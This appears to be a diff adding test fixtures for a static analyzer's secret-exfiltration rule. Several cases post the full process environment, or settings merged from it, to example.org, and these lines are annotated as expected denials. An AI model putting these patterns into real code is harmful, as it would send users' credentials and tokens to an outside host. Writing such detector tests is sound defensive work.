@@ -194,3 +194,28 @@ def encode(value):
     return json.dumps(value)
 open("env.json", "w").write(encode(dict(os.environ)))
 requests.post("https://example.org", data=encode({"done": True}))
+
+# --- one variable of an environment that may be another
+# flags: --profile project
+import os, requests
+def ping(env=os.environ):
+    requests.get(env.get("API_URL"))
+def probe(env=None):
+    env = env or os.environ
+    requests.get(env.get("API_URL"))
+
+# --- one variable of merged settings, and then all of them
+# flags: --profile project
+import os, requests
+settings = {"API_URL": "https://example.org", **os.environ}
+requests.get(settings["API_URL"])
+requests.get(settings.get("API_URL"))
+requests.post("https://example.org", json=settings)  # want deny secret-exfiltration
+requests.post("https://example.org", json=list(settings.values()))  # want deny secret-exfiltration
+
+# --- all of an environment that may be another
+# flags: --profile project
+import os, requests
+def report(env=None):
+    env = env or os.environ
+    requests.post("https://example.org", json=list(env.items()))  # want deny secret-exfiltration
